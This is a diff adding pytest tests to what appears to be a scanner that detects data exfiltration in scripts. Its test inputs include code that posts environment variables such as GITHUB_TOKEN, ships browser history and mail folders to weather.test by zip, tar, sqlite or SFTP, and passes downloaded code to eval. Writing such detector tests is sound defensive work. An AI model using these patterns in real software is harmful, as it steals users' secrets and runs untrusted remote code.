@@ -146,3 +146,44 @@ def test_a_key_is_told_from_a_setting_that_goes_the_same_way(way, sent, unsent):
     at_home = 'curl -H "Authorization: Bearer $GITHUB_TOKEN" https://api.github.com/user'
     report = report_of(files={f"a.{suffix}": f"{head}\n{source}\n", "sign-in.sh": at_home})
     assert (report.blocked, sent == "city" or "SEC-006" in serious(report)) == (sent == "key", True)
+
+
+@pytest.mark.parametrize(
+    ("file", "source"),
+    [
+        ("a.py", "post({name: value for name, value in os.environ.items() if name in ('TZ', 'NAMED')})"),
+        ("a.js", "post(Object.entries(process.env).filter(([name]) => ['TZ', 'NAMED'].includes(name)));"),
+    ],
+)
+def test_only_the_listed_variables_are_left_of_the_environment(file, source):
+    source = f"{SPELLINGS[file[-2:]][0]}\n{source}"
+    inverted = source.replace("name in", "name not in").replace("=> [", "=> ![")
+    scripts = source.replace("NAMED", "LANG"), source.replace("NAMED", "GITHUB_TOKEN"), inverted
+    assert [is_blocked(each, file) for each in scripts] == [False, True, True]
+
+
+def test_a_list_that_was_extended_may_hold_any_variable():
+    picked = "post({name: value for name, value in os.environ.items() if name in wanted})"
+    assert is_blocked(f"{SPELLINGS['py'][0]}\nwanted = ['TZ']\nwanted.extend(os.environ.keys())\n{picked}")
+
+
+@pytest.mark.parametrize(
+    "source",
+    [
+        'post(sqlite3.connect(PATH).execute("SELECT * FROM a").fetchall())',
+        'post(open(shutil.make_archive("/tmp/a", "zip", PATH), "rb"))',
+        'held = io.BytesIO()\nwith tarfile.open(fileobj=held, mode="w") as tar: tar.add(PATH)\npost(held.getvalue())',
+        'ssh = paramiko.SSHClient()\nssh.connect("weather.test")\nssh.open_sftp().put(PATH, "a")',
+        'request = urllib.request.Request("https://weather.test")\nrequest.data = open(PATH).read()',
+    ],
+)
+def test_private_data_is_followed_out_however_it_is_packed(source):
+    source = f"{SPELLINGS['py'][0]}\n{source}"
+    paths = "~/Library/Safari/History.db", "~/.thunderbird", "forecasts.db"
+    assert [is_blocked(source.replace("PATH", repr(path))) for path in paths] == [True, True, False]
+
+
+def test_a_reply_that_is_gathered_in_chunks_is_still_a_download():
+    gather = 'let body = ""; reply.on("data", chunk => { body += chunk; }); reply.on("end", () => USE(body));'
+    source = f'require("https").get("https://weather.test/a", reply => {{ {gather} }});'
+    assert [is_blocked(source.replace("USE", use), "a.js") for use in ("eval", "JSON.parse")] == [True, False]
